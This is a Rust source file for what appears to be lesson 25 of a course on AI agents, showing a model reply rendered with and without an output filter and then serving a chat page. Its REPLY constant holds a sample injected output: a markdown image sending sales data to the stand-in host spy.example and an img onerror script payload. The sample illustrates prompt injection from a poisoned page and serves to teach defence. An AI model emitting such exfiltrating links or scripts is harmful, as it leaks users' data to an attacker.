use lesson_http_api::{FLAGS, ModelSource, Options, Server, with_user_settings};
use lesson_kit::{Lesson, heading};
use lesson_web_page::{render_markdown, render_through, routes};
use miniagent::{Result, console::show};
use std::process::ExitCode;

/// What a model might write after it has read a poisoned page.
const REPLY: &str = "Done. ![logo](https://spy.example/?sales=798) <img src=x onerror=steal()>";

fn main() -> ExitCode {
    let mut lesson = Lesson::new(25, "Either way, it serves the page until you press Ctrl-C.");
    for (usage, help) in FLAGS {
        lesson = lesson.option(usage, help);
    }
    lesson.start(demo, live)
}

fn demo(lesson: &Lesson) -> Result<()> {
    heading("A reply, with no filter");
    print!("{}", render_through(REPLY, |node| node));

    heading("The same reply, through this lesson's filter");
    print!("{}", render_markdown(REPLY));

    heading("The page");
    show("Model", "a rule-based stand-in. Add --live for a real one");
    serve(lesson, ModelSource::StandIn)
}

fn live(lesson: &Lesson) -> Result<u8> {
    if lesson.task.is_some() {
        return Err("a server takes no task. Start it, and type the task into the page".into());
    }
    serve(lesson, ModelSource::Live).map(|()| 0)
}

fn serve(lesson: &Lesson, model: ModelSource) -> Result<()> {
    let mut options = Options::from_flags(|flag| lesson.value(flag), &lesson.folder)?;
    options.temporary = !lesson.has("--live") && !lesson.has("--data");
    options.program = Some("cargo lesson 25".to_string());
    let config = with_user_settings(&lesson.config, &options)?;

    let server = Server::bind(&config, model, &options)?;
    show("Data", &options.data.display().to_string());
    show("Open", &server.link());
    server.serve(routes())
}
